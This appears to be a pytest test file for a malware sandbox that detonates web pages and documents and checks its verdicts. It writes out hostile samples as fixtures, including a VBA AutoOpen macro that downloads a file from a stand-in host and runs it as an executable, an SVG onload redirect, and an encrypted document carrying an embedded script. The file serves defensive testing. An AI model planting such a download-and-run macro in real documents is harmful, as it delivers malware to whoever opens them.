"""Pages and documents that are opened in the desktop image."""
import base64
import json

import pytest

import documents as made
from appliance import PROGRAMS
from lures import LURES, SCRIPT, check, prepare, serve
from test_lab import bare_world, world  # noqa: F401

pytestmark = [pytest.mark.long, pytest.mark.usefixtures("desktop_image")]


def test_a_page_opens_on_either_engine(appliance):
    run = appliance.detonate("https://news.test/", *serve(appliance, {"news.test/": "<title>News</title><p>Nothing"}))
    (page,) = run.report["browser"]["pages"]
    assert (run.verdict, page["title"], page["text"]) == ("clean", "News", "Nothing")
    assert base64.b64decode(page["screenshot"]).startswith(b"\x89PNG")
    assert run.tree() == [(None, "sample", "/usr/lib/chromium/chromium", ["chromium", "https://news.test/"])]
    assert {query["query"] for query in run.network["dns"]} == {"news.test"} and not run.report["files"]


@pytest.mark.any_engine
@pytest.mark.parametrize("name", LURES)
def test_a_lure_gives_its_chain(appliance, name):
    check(appliance.detonate(*prepare(appliance, name)), name)


@pytest.mark.any_engine
@pytest.mark.parametrize("sample, options, verdict, caveat", [
    ("http://unserved.test/", [], "inconclusive", "http://unserved.test/ led to our stand-in"),
    ("http://unserved.test/", ["--net", "air-gapped"], "inconclusive", "The browser could not load"),
    (("a.html", "<script>while (true);</script>"), ["--timeout", "20"], "inconclusive", "stopped early"),
    (("a.svg", '<svg xmlns="http://www.w3.org/2000/svg" onload="window.open(`http://a.test/`)"/>'), [], "inconclusive",
     "http://a.test/ led to our stand-in"),
    (("a.html", "<script>location = 'ms-word:ofe|u|http://a.test/b'</script>"), [], "inconclusive", "another program"),
    (("a.html", "<button onclick='alert(1)'>Add up</button>"), [], "clean", ""),
    (("a.xlsm", made.excel(macro=made.vba_project('Sub Auto_Open()\nRange("B1").Value = 3\nEnd Sub', "Sums"))), [],
     "clean", ""),
    (("a.docm", made.word(macro=made.vba_project("Sub AutoOpen()\nx = ActiveDocument.Nonesuch\nEnd Sub", "M"))), [],
     "inconclusive", "LibreOffice could not run the macro M.AutoOpen as Microsoft Office would"),
    (("a.odt", made.open_document(basic='Sub Main\nShell("/bin/echo", 0, "hi")\nEnd Sub')), [], "suspicious", "")],
    ids=lambda value: value[0] if isinstance(value, tuple) else None)
def test_the_verdict_says_what_was_not_seen(appliance, sample, options, verdict, caveat):
    run = appliance.detonate(sample if isinstance(sample, str) else appliance.file(*sample), *options)
    assert run.verdict == verdict and caveat in run.caveats(), run.summary


@pytest.mark.any_engine
def test_a_macros_download_is_fetched_and_run_under_wine(appliance, windows_image):
    macro = """Sub AutoOpen()
Set request = CreateObject("MSXML2.XMLHTTP")
request.Open "GET", "http://stage.test/a.dat", False
request.Send
Set stream = CreateObject("ADODB.Stream")
stream.Write request.responseBody
stream.SaveToFile Environ("TEMP") & "\\a.exe", 2
Shell Environ("TEMP") & "\\a.exe"
End Sub"""
    run = appliance.detonate(appliance.file("a.docm", made.word(macro=made.vba_project(macro))),
                             *serve(appliance, {"stage.test/a.dat": (PROGRAMS / "payload.exe").read_bytes()}))
    assert " commanded command command-1.vbs" in run.chain()
    reports = [json.loads(path.read_text()) for path in run.folder.rglob("report.json")]
    assert ("C:\\Users\\user\\AppData\\Local\\Temp\\a.exe".lower(), 42) in [
        (process["exe"].lower(), process["exit"]) for report in reports for process in report["processes"]]


@pytest.mark.any_engine
def test_a_download_is_opened_with_the_password_on_its_page(appliance):
    locked = made.encrypted(made.word(parts={"word/embeddings/run.sh": SCRIPT}), "K7-plum")
    run = appliance.detonate("http://files.test/", *serve(appliance, {
        "files.test/a.docx": locked,
        "files.test/": '<p>Password: K7-plum</p><a href="http://files.test/a.docx">Download</a>'}))
    assert run.chain() == ["submitted url http://files.test/", " link url http://files.test/a.docx",
                           "  downloaded document a.docx", "   decrypted document a.docx", "    embedded file run.sh"]
    assert run.verdict == "malicious"


@pytest.mark.any_engine
def test_on_the_real_internet_nothing_is_followed_or_typed_unless_asked(world, appliance):  # noqa: F811
    page = appliance.file("a.html", made.login_page("http://gate.test/p"))
    letter = appliance.file("a.eml", made.mail("See http://gate.test/a"))
    for sample in page, letter:
        run = appliance.detonate(sample, "--net", "full")
        assert not run.network["connections"] and "--interact" in run.caveats()
        assert [row["host"] for row in appliance.detonate(sample, "--net", "full", "--interact").network["http"]][
            :1] == ["gate.test"]


@pytest.mark.any_engine
def test_a_url_is_one_task(service):
    number = service.start().request("POST", "/tasks/create/url", "url=http://files.test/a.sh",
                                     headers={"Content-Type": "application/x-www-form-urlencoded"}).json["task_id"]
    assert service.wait(number)["verdict"] == "inconclusive"
    report = service.request("GET", f"/api/v1/tasks/{number}/report").json
    assert [step["name"] for step in report["chain"]] == ["http://files.test/a.sh", "a.sh"]
    assert service.found("/search?q=files.test") == [number]
